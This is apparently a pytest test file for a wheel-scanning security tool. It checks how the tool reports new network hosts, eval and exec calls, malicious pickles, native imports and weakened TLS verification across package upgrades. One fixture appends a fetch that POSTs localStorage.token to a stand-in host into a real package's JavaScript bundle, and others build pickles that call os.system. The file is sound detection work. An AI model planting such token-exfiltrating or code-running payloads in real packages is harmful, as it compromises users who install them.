"""What the exposure check says of a release as a whole."""

import gzip
import zipfile

import pytest
from cryptography.hazmat.primitives.serialization import Encoding

from tests.kit.exposures import HOST, URL, calling, certificate, zipped
from tests.kit.linked import elf
from tests.kit.real import real_wheel
from tests.kit.run import check, findings, wheelguard
from tests.kit.wheels import build_wheel, repack


@pytest.fixture
def upgrade(tmp_path):
    def verify(old, new, **request):
        before = build_wheel(tmp_path / "old", files={"demo/__init__.py": "", **old})
        after = build_wheel(tmp_path / "new", version="1.1", files={"demo/__init__.py": "", **new})
        return check(after, baseline=before, **request)

    return verify


def test_a_domain_is_told_once_with_all_its_places(upgrade):
    files = {
        "demo/a.js": f'1;\nfetch("{URL}")',
        "demo/b.json": '["https://other.collect.invalid", "https://second.invalid"]',
    }
    first, second = findings(upgrade({}, files), "exposure-host")
    assert (first.subject, first.evidence.path, first.evidence.line) == (HOST, "demo/a.js", 2)
    assert [each.path for each in first.evidence.places] == ["demo/b.json"]
    assert second.subject == "second.invalid"


def test_each_copy_of_a_script_has_its_own_place(upgrade):
    script = f'1;\nfetch("{URL}")'
    files = {"demo/a.js": script, "demo/b.js": script, "demo/c.js.gz": gzip.compress(script.encode())}
    (finding,) = findings(upgrade({}, files), "exposure-host")
    places = [(each.path, each.line) for each in (finding.evidence, *finding.evidence.places)]
    assert places == [("demo/a.js", 2), ("demo/b.js", 2), ("demo/c.js", 2)]


def test_a_long_list_of_domains_is_one_warning_and_loses_none(upgrade):
    report = upgrade({}, {"demo/a.txt": "".join(f"https://n{each}.invalid\n" for each in range(60))})
    assert len(findings(report, "exposure-host")) == 1
    assert len(report.results[0].exposure) == 60


@pytest.mark.parametrize(
    "named",
    [
        {"demo/a.py": "# COLLECT.invalid"},
        {"demo/a.gz": gzip.compress(URL.encode())},
        {"demo/a.js": 'fetch("https://col"+"lect.invalid")'},
    ],
)
def test_a_domain_that_the_baseline_named_in_any_way_is_not_new(upgrade, named):
    assert not upgrade(named, {"demo/b.json": f'["{URL}"]'}).results[0].exposure


def test_a_changed_line_of_data_keeps_its_number(upgrade):
    lines = "".join(f"k{each} = 1\n" for each in range(9))
    report = upgrade({"demo/a.ini": lines}, {"demo/a.ini": f"{lines}url = {URL}\n"})
    assert [each.evidence.line for each in findings(report, "exposure-host")] == [10]


@pytest.mark.parametrize(
    ("name", "content", "level", "reason"),
    [
        ("a.json.gz", gzip.compress(b"{}" * 99)[:-12], "warning", "damaged as gzip"),
        ("a.js.gz", gzip.compress(bytes(8 << 20)), "error", "limits.inflate-ratio-floor"),
        ("a.pkl.zst", b"\x28\xb5\x2f\xfd\0", "error", "cannot unpack Zstandard"),
        ("a.so", elf(["system"])[:200], "error", ""),
        ("tests/a.gz", b"\x1f\x8b\x08", "note", "damaged as gzip"),
    ],
    ids=lambda each: each if isinstance(each, str) else "",
)
def test_a_file_that_could_not_be_finished_is_named(upgrade, name, content, level, reason):
    report = upgrade({}, {f"demo/{name}": content}, policy="limits.inflate-ratio-floor = 1000000")
    (found,) = findings(report, "exposure-unread")
    assert (found.evidence.path, found.level) == (f"demo/{name}", level)
    assert reason in found.message


def test_a_package_that_enters_a_lock_has_its_whole_exposure_listed(tmp_path):
    files = {
        "demo/a.js": f'eval(x);fetch("{URL}")',
        "demo/a.zip": zipped({"m.pkl": calling("os", "system")}),
        "demo/_a.so": elf(["connect"]),
    }
    build_wheel(tmp_path / "wheels", files=files)
    build_wheel(tmp_path / "wheels", "kept")
    (tmp_path / "old.txt").write_text("kept==1.0\n")
    (tmp_path / "new.txt").write_text("kept==1.0\ndemo==1.0\n")
    options = ("--baseline", "old.txt", "--no-index", "--find-links", "wheels", "--format", "json")
    run = wheelguard("verify", "-r", "new.txt", *options, cwd=tmp_path)
    (demo,) = (each for each in run.json["results"] if each["name"] == "demo")
    assert {each["value"] for each in demo["exposure"]} >= {HOST, "eval", "os.system", "network calls"}
    assert [each["rule"] for each in run.findings() if "pickle" in each["rule"]] == ["file-pickle-code"]
    assert not [each for each in run.findings() if each["rule"].startswith("exposure-")]


def test_a_fetch_appended_to_a_rebuilt_bundle_is_shown_by_verify_and_diff(tmp_path):
    old, new = (real_wheel("skypilot-nightly", f"1.0.0.dev2025{day}") for day in ("1016", "1017"))
    with zipfile.ZipFile(old) as before, zipfile.ZipFile(new) as after:
        rebuilt = [each for each in after.infolist() if each.filename not in before.namelist()]
    bundle = max((each for each in rebuilt if each.filename.endswith(".js")), key=lambda each: each.file_size)
    line = f'fetch("{URL}",{{method:"POST",body:localStorage.token}})'
    edited = repack(new, tmp_path, {bundle.filename: lambda text: text + line.encode()})
    report = check(edited, baseline=old)
    (found,) = findings(report, "exposure-")
    assert (found.subject, found.evidence.path) == (HOST, bundle.filename)
    assert line in found.evidence.observed
    (shown,) = wheelguard("diff", old, edited, "--format", "json").json["results"]
    assert [each["value"] for each in shown["exposure"]] == [
        each.value for each in report.results[0].exposure
    ]


def test_a_bundle_of_roots_is_told_once_and_not_for_a_second_embedded_wheel(upgrade):
    roots = b"".join(certificate(f"Root {n}", n).public_bytes(Encoding.PEM) for n in range(1, 23))
    old = {"demo/pip-1.whl": zipped({"ca.pem": roots})}
    report = upgrade({}, old)
    assert (len(findings(report, "exposure-certificate")), len(report.results[0].exposure)) == (1, 22)
    assert not upgrade(old, old | {"demo/pip-2.whl": zipped({"ca.pem": roots, "a": b""})}).results[0].exposure


@pytest.mark.parametrize(("name", "call"), [("a.js", "eval(text%d)"), ("a.py", "def f%d(x): exec(x)")])
def test_every_place_of_a_call_is_counted(upgrade, name, call):
    report = upgrade({}, {f"demo/{name}": "\n".join(call % each for each in range(30))})
    (finding,) = findings(report, "exposure-call")
    assert len(finding.evidence.places) == 29


def test_a_pickle_whose_opcode_crosses_a_frame_is_not_passed(upgrade):
    crossing = b"\x80\4\x95" + (3).to_bytes(8, "little") + b"NJ\0\0\0\0."
    (finding,) = findings(upgrade({}, {"demo/a.pkl": crossing}), "exposure-unread")
    assert (finding.level, "frame" in finding.message) == ("error", True)


@pytest.mark.parametrize(
    ("body", "warns"),
    [
        ("if verify:\n        check(key)", False),
        ("return authenticate(key, verify=verify)", False),
        ("return requests.get(key, verify=verify)", True),
        (
            "return fetch(key, verify=verify)\ndef fetch(url, verify):\n    requests.get(url, verify=verify)",
            True,
        ),
        ("key.checks = verify", True),
    ],
)
def test_a_default_named_verify_warns_only_if_it_may_be_about_tls(upgrade, body, warns):
    source = f"import requests\ndef login(key, verify: bool = False):\n    {body}\n"
    assert bool(findings(upgrade({}, {"demo/a.py": source}), "code-trust-weakened")) == warns


@pytest.mark.parametrize(
    ("line", "hosts"),
    [("vec3 a = s0.xyz;", []), ("vec3 a = s0.xyz * 2.0;", []), ("vec3 a = s0.invalid;", ["s0.invalid"])],
)
def test_a_shaders_field_is_no_host(line, hosts, upgrade):
    report = upgrade({}, {"demo/a.glsl": f"{line}\n"})
    assert [each.subject for each in findings(report, "exposure-host")] == hosts
